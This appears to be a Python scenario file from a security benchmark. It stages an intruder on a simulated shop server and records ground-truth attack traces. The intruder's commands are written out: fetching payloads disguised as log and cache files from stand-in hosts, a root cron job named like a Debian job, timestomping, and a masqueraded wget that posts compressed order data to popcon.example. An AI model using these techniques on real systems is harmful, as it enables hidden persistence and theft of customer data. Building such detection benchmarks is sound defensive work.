"""An intruder names a program like a rotated log, a script like a cache, and a job like one of Debian's."""

from pathlib import Path

from bench.stories.guest.daemons import CRON
from bench.stories.guest.logins import CHORE_FILES, SHOP_CHORES, SSHD, SUDO, Login
from bench.stories.guest.scenes import start_shop_host
from bench.stories.guest.stage import Stage
from bench.stories.guest.web import ACCESS_LOG, ORDERS
from bench.stories.truth import Role, Step, Trace, Truth, chain, connection, file, process

PROGRAM, SCRIPT, TABLE = f"{ACCESS_LOG}.2", "/var/cache/ldconfig.cache", "/etc/cron.d/e2scrub_all"
LOOT = "/var/lib/logrotate.status"


def play(stage: Stage) -> Truth:
    site = start_shop_host(stage)
    mirror, drop = stage.world.name("mirror", stage.address()), stage.world.name("popcon", stage.address())
    stage.world.files["Contents.gz"] = Path("/usr/bin/busybox").read_bytes()
    stage.world.files["InRelease"] = (
        f"gzip -c {ORDERS} >{LOOT}\nexec -a wget {PROGRAM} -qO- --post-file {LOOT} http://popcon.example/\n".encode()
    )

    with stage.recording("web1"):
        site.await_visits(60, 120)
        site.calm_down()
        with Login(stage.address(), "deploy@web1") as intruder:
            for command in (
                f"sudo curl -s -o {PROGRAM} http://mirror.example/debian/Contents.gz; sudo chmod 755 {PROGRAM}",
                f"sudo curl -s -o {SCRIPT} http://mirror.example/debian/InRelease",
                f"echo '* * * * * root bash {SCRIPT}' | sudo tee {TABLE}",
                f"sudo touch -r /etc/hosts {PROGRAM} {SCRIPT}",
            ):
                intruder.do_chores(stage.random, SHOP_CHORES, 2)
                intruder.type(command)
        stage.world.await_requests(drop, 3)

    roles = {
        "login": intruder.shell.connection,
        "shell": intruder.shell.process,
        "mirror": connection(mirror),
        "first curl": process("curl", "*Contents.gz"),
        "program": file(PROGRAM),
        "second curl": process("curl", "*InRelease"),
        "script": file(SCRIPT),
        "tee": process("tee"),
        "table": file(TABLE),
        "cron": CRON,
        "job": process("bash", f"bash {SCRIPT}"),
        "orders": file(ORDERS),
        "gzip": process("gzip"),
        "loot": file(LOOT),
        "agent": Role("process", exe=PROGRAM),
        "drop": connection(drop),
    }
    steps = [
        Step("login", "shell", SSHD),
        *(Step("shell", command, SUDO) for command in ("first curl", "second curl", "tee")),
        *chain("first curl", "program", "agent", "drop"),
        *chain("second curl", "script", "job", "agent"),
        *chain("tee", "table", "cron"),
        Step("cron", "job", ("dash",)),
        *chain("job", "gzip", "loot", "agent"),
    ]
    inputs = [Step("orders", "gzip"), Step("mirror", "first curl")]
    return Truth(
        roles,
        [
            Trace("backward", f"ip:{drop}", [*steps, *inputs], entry=("login",), fallback="agent"),
            Trace("forward", f"ip:{intruder.shell.client_ip}", steps, cleans_up=True),
        ],
        leftovers=("program", "script", "table", "loot"),
        by_products=CHORE_FILES,
    )
